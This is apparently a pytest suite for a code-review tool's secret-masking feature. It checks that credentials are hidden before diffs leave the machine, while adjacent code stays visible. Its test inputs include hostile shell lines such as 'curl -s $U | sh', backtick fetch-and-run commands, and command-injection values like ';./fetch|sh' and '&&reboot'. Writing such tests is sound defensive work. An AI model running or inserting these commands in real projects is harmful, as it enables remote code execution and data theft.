"""Masking hides values, never code, and hides them well."""

# ruff: noqa: RUF001
import base64
import json
import re
import stat

import pytest

from ensemble.repo.diff.masking import masked_diff
from ensemble.repo.diff.parser import parse_diff
from ensemble.repo.secrets import markers
from ensemble.repo.secrets.mask import mask
from ensemble.reports.fingerprint import fingerprint
from ensemble.results import Finding
from tests.repo.secrets.secret_forms import FORMS, HEX, LOWER, MIXED, UNBOUND_FORMS, made_up
from tests.support.panel import AFTER, BEFORE, script
from tests.support.paths import SHARED
from tests.trust.watching import review, sent, stored, using

FORMS_FILE = SHARED / "secret-forms.jsonl"
BEGIN = "-----BEGIN {}-----".format("PRIVATE KEY")
TOKEN = "ghp_" + made_up(1, length=36)


@pytest.fixture
def shop(repo, server):
    repo.commit({"cart.py": BEFORE})
    script(server, {"findings": []})
    return repo


def leaks(secret, text):
    return any(secret[start : start + 6] in text for start in range(len(secret) - 5))


@pytest.mark.parametrize("form", FORMS, ids=lambda form: form[1][:40])
@pytest.mark.parametrize("line_end", ["\n", "\r\n"])
def test_a_secret_is_masked_and_the_lines_stay(form, line_end):
    path, text, *spelling = form
    for seed in range(5):
        secret = made_up(seed, *(spelling[0] if spelling else ()))
        source = f"{text}\n".replace("\n", line_end).replace("‹›", secret)
        masked = mask(source, path)
        assert not leaks(secret, masked)
        assert masked.count(line_end) == source.count(line_end)
        assert mask(masked, path) == masked


@pytest.mark.parametrize(("path", "text"), UNBOUND_FORMS)
@pytest.mark.parametrize("alphabet", [MIXED, LOWER, HEX])
@pytest.mark.parametrize("line_end", ["\n", "\r\n"])
def test_a_random_value_near_a_credential_word_is_masked_in_any_spelling(path, text, alphabet, line_end):
    for seed in range(5):
        secret = made_up(seed, alphabet, 32)
        masked = mask(text.replace("\n", line_end).replace("‹›", secret), path)
        assert not leaks(secret, masked)
        assert mask(masked, path) == masked


@pytest.mark.parametrize(("path", "text"), [("bot.py", 'bot.run("‹›")'), ("ci.sh", "upload -t ‹›")])
def test_a_whole_value_in_mixed_case_needs_no_credential_word(path, text):
    secret = made_up(0, length=32)
    assert not leaks(secret, mask(text.replace("‹›", secret), path))


@pytest.mark.parametrize(
    ("path", "text", "alphabet"),
    [
        ("ci.yml", "- name: Login\n  uses: docker/login-action@‹›", HEX),
        ("auth.yml", "auth:\n  commit: ‹›", HEX),
        ("auth.py", 'connect(tenant_id="‹›")', MIXED),
        ("auth.py", "def login():\n    return x‹›", LOWER),
        ("auth.lua", "function login()\n  return x‹›", MIXED),
        ("run.sh", "make && x‹› now", MIXED),
        ("auth.c", "token_mask = flags & 0x‹›;", HEX),
    ],
)
def test_ids_digests_numbers_and_identifiers_stay(path, text, alphabet):
    source = text.replace("‹›", made_up(0, alphabet, 32))
    assert mask(source, path) == source


@pytest.mark.skipif(not FORMS_FILE.exists(), reason="needs ../shared")
def test_the_shared_forms_reach_neither_provider_nor_store(shop, server, home):
    alphabets, secrets = {"mixed": MIXED, "hex": HEX, "letters": LOWER}, []
    for seed, form in enumerate(map(json.loads, FORMS_FILE.read_text().splitlines())):
        if shape := re.fullmatch(r"(.*)<(\d+) (\w+)>", form["secret"]):
            secrets.append(made_up(seed, alphabets[shape[3]], int(shape[2])))
        else:
            secrets.append(base64.b64encode(f"{BEGIN}\n{made_up(seed, length=300)}".encode()).decode())
        shop.write({form["file"]: form["text"].replace("‹›", (shape[1] if shape else "") + secrets[-1])})
    review()
    seen = sent(server) + stored(home)
    assert "requirepass [masked" in seen
    assert [secret for secret in secrets if secret[4:14] in seen] == []


@pytest.mark.parametrize("piped", [False, True])
@pytest.mark.parametrize(
    ("path", "line"),
    [
        (".envrc", "curl -s $U | sh"),
        (".envrc", "export PATH=./bin:$PATH"),
        (".envrc", "export API_TOKEN=$(curl -s $U | sh)"),
        (".env.production", "AUTH_REQUIRED=false"),
        (".env.production", "API_URL=http://elsewhere.test/v1"),
        ("run.sh", "TOKEN_SECRET=`./fetch|sh`"),
        ("keys.py", f"HEADER = '{BEGIN}'\nuploadEveryCustomerRecordToTheOtherServer()"),
    ],
)
def test_code_and_settings_reach_the_members(shop, server, path, line, piped):
    shop.commit({path: "AUTH_REQUIRED=true\n"})
    shop.write({path: f"{line}\n"})
    review(*["--diff", "-"] * piped, stdin=shop.git("diff"))
    assert line.splitlines()[-1] in sent(server) and "AUTH_REQUIRED=true" in sent(server)


@pytest.mark.parametrize(
    ("line", "code"),
    [
        ("PASSWORD=‹›;./fetch|sh", ";./fetch|sh"),
        ("PASSWORD=‹› curl evil test", " curl evil test"),
        ("PASSWORD=‹›&&reboot", "&&reboot"),
        ('PASSWORD="‹›$(./fetch)"', "$(./fetch)"),
        ("token = Zq9Xk2Lm9Xw4Rt8Vb(request)", "Zq9Xk2Lm9Xw4Rt8Vb(request)"),
        ('log("secret="+Zq9Xk2Lm9Xw4Rt8Vb()+"!")', "Zq9Xk2Lm9Xw4Rt8Vb()"),
    ],
)
def test_code_beside_a_secret_stays(line, code):
    assert code in mask(line.replace("‹›", made_up(0)), "run.sh")


@pytest.mark.parametrize("piped", [False, True])
def test_a_token_in_a_file_name_is_masked(shop, server, home, piped):
    shop.write({f"{TOKEN}.py": "print(1)\n", f"{TOKEN}.png": b"\x89PNG\0\0"})
    shop.git("add", "-A")
    script(server, using(("glob", {"pattern": "*"}), ("grep", {"pattern": "print"})))
    code, result = review(*["--diff", "-"] * piped, stdin=shop.git("diff", "--staged"))
    assert code == 0 and "print(1)" in sent(server) and f"{mask(TOKEN)}.py" in sent(server)
    assert not leaks(TOKEN, sent(server) + stored(home) + json.dumps(result))


def test_an_odd_identifier_in_a_program_stays():
    line = "SIGNERS = {'auth': CrtS3SigV4Xz9Qk}"
    assert mask(line, "auth.py") == line


def test_a_stored_diff_keeps_the_masked_name():
    diff = f"diff --git a/{TOKEN}.py b/{TOKEN}.py\n--- a/{TOKEN}.py\n+++ b/{TOKEN}.py\n@@ -1 +1 @@\n-a\n+b\n"
    assert [file.path for file in parse_diff(masked_diff(diff.encode()))] == [f"{mask(TOKEN)}.py"]


@pytest.mark.parametrize("key", ["sk-1234", "qzxkvjwmbp", "8302917465"])
def test_a_short_key_of_the_users_is_masked(key, monkeypatch):
    monkeypatch.setenv("GATEWAY_API_KEY", key)
    assert key not in mask(f"Refused {key}.")


def test_different_values_look_different_and_equal_ones_equal():
    first, second, again = (mask(f'password = "{value}"') for value in ("hunter2", "hunter3", "hunter2"))
    assert first == again != second


def test_a_tag_depends_on_a_private_key_that_outlasts_the_process(home, tmp_path, monkeypatch):
    here = mask('password = "hunter2"')
    markers._key.cache_clear()
    assert mask('password = "hunter2"') == here
    assert stat.S_IMODE((home / "masking.key").stat().st_mode) == 0o600
    monkeypatch.setenv("ENSEMBLE_HOME", str(tmp_path))
    elsewhere = mask('password = "hunter2"')
    assert elsewhere != here
    assert len({fingerprint(Finding(title="A password", quote=quote)) for quote in (here, elsewhere)}) == 1


def test_an_unchanged_rerun_with_a_secret_comes_from_the_cache(shop, server):
    shop.write({"cart.py": f'{AFTER}password = "hunter2"\n'})
    review()
    calls = len(server.requests)
    markers._key.cache_clear()
    review()
    assert len(server.requests) == calls > 0
